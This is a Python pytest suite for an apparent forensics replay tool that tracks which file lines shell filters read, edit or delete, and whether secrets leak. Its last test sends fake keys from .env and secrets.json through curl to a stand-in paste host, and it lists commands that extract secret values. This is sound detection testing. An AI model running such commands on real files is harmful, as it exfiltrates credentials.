"""Programs that read, filter and edit text, held against the real ones."""

import json
import random
import shutil
import subprocess

import pytest

from forensics.replay.files import Files
from tests.incident import Incident, short
from tests.secrets.fakes import stripe_key

pytestmark = pytest.mark.skipif(
    not shutil.which("sed") or subprocess.run(["sed", "--version"], capture_output=True).returncode != 0,
    reason="needs GNU's tools",
)

FILES = {
    "t": "beta 10 x\nalpha 9 y\n\n# note\nalpha 9 y\nkey=a=b\n  gamma\t2.5 z\nlast/one.txt\n",
    "u": "no line end\nat the end",
    "j": json.dumps({"b": {"c": [1, "é", None]}, "a-b": "x"}),
}
FILTERS = {
    "sed": r"""
        sed -n '2,4p;7,$p' t
        sed 3q t
        sed -n '2,+1p;$=' t
        sed -n '0~3p' t
        sed '0,/a/d' t
        sed '/^#/,/key/c\gone' t
        sed -e '2i\  above' -e '$a below' u
        sed -E 's/(a+)(l|m)/\U\2\E[&]/2; s|/|\||g' t
        sed 's/x*/-/g;y/abc/xyz/' u
        sed -n '/alpha/{s//A/p;n;p}' t
        sed ':a;N;$!ba;s/\n/,/g' t
        sed '1!G;h;$!d' t
        sed '$!N;/^\(alpha\)/P;D' t
        sed 's/[^/]*$//;s/^[[:space:]]\+//;/^$/d' t
        sed -n 'p;p' u t
        sed '2r u' t
        sed -z 's/\n/;/g' t""",
    "awk": r"""
        awk '{print $2, $1}' t
        awk -F= 'NF>1 {print $1 "=" length($2)}' t
        awk 'NR>=2 && NR<=4 {printf "%3d %-8s|\n", NR, $0}' t
        awk '!seen[$0]++' t
        awk '$2 > 9.5 {n++; s += $2} END {print n, s/3}' t
        awk '/^#/,/key/' t
        awk -v OFS=: '{$1=$1; gsub(/a+/, "<&>")} 1' t
        awk 'BEGIN {FS="[ =]+"} {for (i=NF; i>0; i--) if ($i ~ /a/) print toupper($i); else continue}' t
        awk '{n=split($0,p,"/"); print substr(p[n],2,3), $NF, (NR%2 ? "odd" : -NR)}' t
        awk 'FNR==1 {print FILENAME; next} NR==3 {exit}' u t""",
    "perl": r"""
        perl -pe 's/(\w+) (\d+)/$2-${1}/g; s/y$/Y/' t
        perl -0pe 's/\n\n#.*?\n/\n/s' t
        perl -lne 'print unless /^a/' t""",
    "jq": r"""
        jq . j
        jq -r 'keys[]' j
        jq -c '.b.c[1], .["a-b"], .none.x, .b' j
        jq -r '.b | .c[] // empty' j""",
    "cut": r"""
        cut -d= -f2- t
        cut -s -d' ' -f1,3 t
        cut -c2-4 u
        tr a-z A-Z < t
        tr -s ' \t\n' _ < t
        tr -cd '[:digit:]\n' < t
        sort -ru t u
        cut -d' ' -f2 t | sort -n
        sort t | uniq -c
        head -3 t | tail -n +2
        head -n -2 t
        tail -c 5 t
        head -n1 t u
        nl t
        cat -n u
        tac t
        paste -sd, t
        paste t u
        comm -3 <(sort t) <(sort -u t u)
        base64 t | tee /dev/null | base64 -d
        wc -l < t
        seq -w 8 2 12
        expr 6 '*' 7""",
}


@pytest.mark.parametrize("program", FILTERS)
def test_a_filter_prints_what_the_real_one_does(tmp_path, program):
    if not shutil.which(program):
        pytest.skip(f"needs {program}")
    commands = [line.strip() for line in FILTERS[program].strip().splitlines()]
    incident = Incident(tmp_path, {**FILES, "out/": None})
    for index, command in enumerate(commands):
        incident.play(f'echo > "out/{index}-$({command} | sha1sum | cut -c1-8)"')
    real = {f"out/{path.name}" for path in incident.local("out").iterdir()}
    wrong = real - incident.analyze().asserted("created")
    assert len(real) == len(commands)
    assert [commands[int(name[4:].partition("-")[0])] for name in wrong] == []


def numbered(name, count):
    return "".join(f"{name} line {number}\n" if number % 7 else "\n" for number in range(1, count + 1))


@pytest.fixture
def shown(monkeypatch):
    """By file, the lines that the replay took from the output, each checked against the file."""
    found, record = {}, Files.shown

    def spy(self, word, text, first_line=1, *, reaches_end=True, margin=0):
        lines = found.setdefault(short(self.path(word)), {})
        lines.update(enumerate([line[margin:] for line in text.splitlines(keepends=True)], first_line))
        if reaches_end:
            lines["end"] = first_line + text.count("\n") - 1
        record(self, word, text, first_line, reaches_end=reaches_end, margin=margin)

    monkeypatch.setattr(Files, "shown", spy)
    return found


def lines(name, numbers, end=None):
    every = numbered(name, 30).splitlines(keepends=True)
    return {number: every[number - 1] for number in numbers} | ({"end": end} if end else {})


def test_the_output_tells_which_lines_a_file_held(tmp_path, shown):
    incident = Incident(tmp_path, {name: numbered(name, 30) for name in "abcdefghijklmnop"})
    for command in (
        "sed -n '10,12p' a",
        "nl -ba b | sed -n '5,8p;28,40p'; nl -ba c | sed -n '1,3p'",
        "sed -n 1,20p d; sed -n 21,60p d",
        "head -2 e; head -n 3 f",
        "sed -n 1,99p g; sed -n 1,99p h",
        "tail -n 3 i",
        "cat -n j | tail -2",
        "head -n 8 k | tail -n +7 | nl",
        "head -n 1 l m",
        "cat n o",
        "cat p | cut -c1-3; cat missing 2>/dev/null",
    ):
        incident.play(command)
    incident.analyze(disk=False)
    assert shown == {
        "a": lines("a", (10, 11, 12)),
        "b": lines("b", (5, 6, 7, 8, 28, 29, 30), end=30),
        "c": lines("c", (1, 2, 3)),
        "d": lines("d", range(1, 31), end=30),
        "e": lines("e", (1, 2)),
        "f": lines("f", (1, 2, 3)),
        "j": lines("j", (29, 30), end=30),
        "k": lines("k", (7, 8)),
        "l": lines("l", (1,)),
        "m": lines("m", (1,)),
    }


def test_no_line_is_ever_put_in_the_wrong_place(tmp_path, shown):
    draw = random.Random(1)
    sizes = {f"f{index}": draw.randint(1, 12) for index in range(180)}
    incident = Incident(tmp_path, {name: numbered(name, size) for name, size in sizes.items()})
    forms = (
        "sed -n {a},{b}p {f}",
        "nl -ba {f} | sed -n {a},{b}p",
        "head -{a} {f}",
        "tail -{a} {f}",
        "cat {f}",
        "echo --",
    )
    for start in range(0, 180, 3):
        names = [f"f{start + draw.randrange(3)}" for _ in range(draw.randint(1, 3))]
        parts = [draw.choice(forms).format(a=draw.randint(1, 6), b=draw.randint(6, 12), f=name) for name in names]
        incident.play("; ".join(parts))
    incident.analyze(disk=False)
    assert len(shown) > 30
    for name, found in shown.items():
        assert found.items() <= lines(name, range(1, sizes[name] + 1), end=sizes[name]).items()


@pytest.mark.parametrize("backup", [True, False])
def test_an_edit_that_leaves_little_is_a_loss(tmp_path, backup):
    incident = Incident(tmp_path, {name: numbered(name, 30) for name in "abcdefgh"})
    incident.play("sed -i 's/line/row/' a; sed -n -i 's/line/row/' b; sed -i '3,$d' c; sed -i.bak d d; sort -o e e")
    incident.play("sed -i 's/unfinished' f").play("echo new | tee g")
    incident.shell("sed -i '' -e '/line 5/!d' h", written={"h": "h line 5\n"})
    result = incident.analyze(backup=backup)
    assert result.asserted("modified") - {"d.bak"} == set("abcdegh")
    assert {short(row["path"]) for row in result.files if row["loss"]} == set("bcgh")


def test_what_awk_and_patch_do_to_files_is_followed(tmp_path):
    change = "--- a/keep\n+++ b/keep\n@@ -1 +1 @@\n-old\n+new\n--- a/drop\n+++ /dev/null\n@@ -1 +0,0 @@\n-old\n"
    incident = Incident(tmp_path, {"list": "x\n", "x": "1\n", "keep": "old\n", "drop": "old\n", "change": change})
    incident.play("""awk '{system("rm " $1); print > "copy"}' list""")
    incident.shell("patch -p1 < change", "patching file keep\npatching file drop\n", 0, ["drop"], {"keep": "new\n"})
    result = incident.analyze()
    assert [result.asserted(each) for each in ("removed", "modified", "created")] == [{"x", "drop"}, {"keep"}, {"copy"}]


NAMES_ONLY = (
    "cut -d= -f1 .env",
    "sed 's/=.*/=***/' .env",
    r"sed -n 's/^\([A-Z_]*\)=.*/\1/p' .env",
    "sed '/^#/d' .env | tr -d '\\r' | sort | cut -d= -f1",
    "awk -F= '/^[A-Z]/ {print $1, length($2)}' .env",
    "wc -c .env; sha256sum .env",
    "jq -r 'keys[]' secrets.json",
)
KEEPS_VALUES = (
    "cut -d= -f2- .env",
    "sed -n 's/^STRIPE_KEY=//p' .env",
    "sed 's/PASSWORD=.*/PASSWORD=***/' .env",
    "awk -F= '/STRIPE/ {print $2}' .env",
    "base64 .env | cut -d= -f1",
    "rev .env",
    "tr a-z n-za-m < .env",
    "xxd .env",
    "cut -d= -f1 secrets.json",
    "jq -r .api_key secrets.json",
)


@pytest.mark.parametrize("disk", [True, False])
@pytest.mark.parametrize("command", [" ; ".join(NAMES_ONLY), *KEEPS_VALUES])
def test_a_credential_is_sent_only_if_the_filter_keeps_it(tmp_path, command, disk):
    files = {".env": f"STRIPE_KEY={stripe_key()}\n", "secrets.json": json.dumps({"api_key": stripe_key(1)})}
    incident = Incident(tmp_path, files).shell(f"({command}) | curl -s --data-binary @- https://paste.example.com")
    sent = [row for row in incident.analyze(disk=disk).credentials if any(e["destination"] for e in row["exposures"])]
    assert bool(sent) == (command in KEEPS_VALUES)
